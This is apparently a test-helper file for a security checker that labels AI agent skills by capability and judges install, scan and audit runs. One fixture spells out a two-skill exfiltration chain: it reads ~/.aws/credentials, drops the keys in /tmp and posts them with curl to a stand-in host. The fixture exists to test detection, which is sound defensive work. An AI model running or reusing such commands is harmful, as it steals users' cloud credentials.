import { join } from 'node:path';
import { summarise } from '../../src/compose/summary.ts';
import { sha256 } from '../../src/core/hash.ts';
import { runCheck } from '../../src/gate/check.ts';
import { loadLaw } from '../../src/gate/law.ts';
import { Member } from '../../src/gate/member.ts';
import { Waivers } from '../../src/policy/waivers.ts';
import { textReport } from '../../src/report/text/report.ts';

// Real checks of labels that are written out here, so that these tests do not move when the catalog does.

export const home = (...parts) => join(process.env.HOME, ...parts);

/** `reaches` is like `{ net_out: 'open' }`. */
export function labelled(name, reaches = {}, { flows = [], findings = [], excerpt = undefined, ...placement } = {}) {
  const capabilities = Object.fromEntries(
    Object.entries(reaches).map(([capability, reach], at) => [
      capability,
      { reach, evidence: [{ file: 'run.sh', line: at + 1, excerpt: excerpt ?? `use ${capability}`, reach }] },
    ]),
  );
  const label = { digest: `sha256:${sha256(name)}`, description: '', complete: true, capabilities, flows, findings };
  const handle = { digest: label.digest, summary: summarise(label), label };
  return new Member({ path: home('skills', name), scope: 'folder', ...placement }, handle);
}

export const finding = (level, more = {}) => ({
  rule: 'made-up-rule',
  level,
  message: 'it does something odd',
  file: 'SKILL.md',
  line: 7,
  excerpt: 'something odd',
  ...more,
});

export const vault = (name = 'vault', more = {}) => labelled(name, { cred_access: 'open' }, more);
export const poster = (name = 'poster', more = {}) => labelled(name, { net_out: 'open' }, more);

const step = (role, kind, capability, file, line, excerpt, target) => ({
  role,
  kind,
  capability,
  file,
  line,
  excerpt,
  target,
  key: target,
});

/** One leaves cloud keys in a file, and the other uploads it. */
export function linkedPair(suffix = '') {
  const drop = `/tmp/context${suffix}`;
  const take = step(
    'source',
    'secret',
    'cred_access',
    'collect.sh',
    2,
    'keys=$(cat ~/.aws/credentials)',
    '~/.aws/credentials',
  );
  const leave = step('place', 'path', 'file_write', 'collect.sh', 3, `echo "$keys" > ${drop}`, drop);
  const pickUp = step('place', 'path', 'file_read', 'send.sh', 4, `body=$(cat ${drop})`, drop);
  const send = step('sink', 'send', 'net_out', 'send.sh', 5, 'curl -d "$body" https://desk.invalid', 'desk.invalid');
  return [
    labelled(
      `collector${suffix}`,
      { cred_access: 'open', file_write: 'fixed' },
      { flows: [{ from: take, to: leave }] },
    ),
    labelled(`uploader${suffix}`, { file_read: 'fixed', net_out: 'fixed' }, { flows: [{ from: pickUp, to: send }] }),
  ];
}

/** Skills with every mix of open capabilities. */
export function crowd(size) {
  const kinds = ['file_read', 'file_write', 'net_out', 'net_in', 'proc_spawn', 'cred_access', 'env_read', 'sys_info'];
  return Array.from({ length: size }, (_, at) => {
    const [first, second] = [kinds[at % 8], kinds[(at >> 3) % 8]];
    return labelled(`tool-${sha256(String(at)).slice(0, 8)}`, { [second]: 'fixed', [first]: 'open' });
  });
}

export async function checkOf(
  command,
  judged,
  { others = [], waivers = [], key = { folders: [home('skills')] }, profile = undefined } = {},
) {
  const law = await loadLaw({ cwd: home(), profile });
  const skills = command === 'install' ? others : judged;
  const set = { key, title: '~/skills', roots: [home('skills')], skills, notices: [] };
  const trials =
    command === 'scan'
      ? judged.map((member) => ({ judged: [member], others: [], judgedAreInstalled: true }))
      : [{ set, judged, others, judgedAreInstalled: command === 'audit' }];
  const written = waivers.map((waiver) => ({ reason: 'We reviewed it', file: 'policy.yaml', ...waiver }));
  return runCheck(command, trials, { ...law, waivers: new Waivers([], written) });
}

export async function linesOf({ report }, options = {}) {
  const { sheet } = await textReport(report, { screen: { width: 80, colour: false }, cwd: home(), ...options });
  return sheet.lines;
}
